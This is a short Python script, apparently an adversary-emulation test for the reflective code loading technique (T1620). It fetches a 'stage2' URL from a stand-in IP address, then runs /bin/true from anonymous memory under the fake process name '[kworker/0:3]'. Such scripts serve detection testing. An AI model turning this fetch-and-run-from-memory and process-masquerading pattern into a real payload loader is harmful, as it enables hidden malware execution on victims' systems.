#!/usr/bin/env python3
# T1620 a fetch, then a program started from anonymous memory.
import os
import pathlib
import sys
import urllib.request

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

urllib.request.urlopen("http://198.51.100.40/stage2", timeout=5).close()
fd = os.memfd_create("cache")
os.write(fd, pathlib.Path("/bin/true").read_bytes())
os.execv(f"/proc/self/fd/{fd}", ["[kworker/0:3]"])
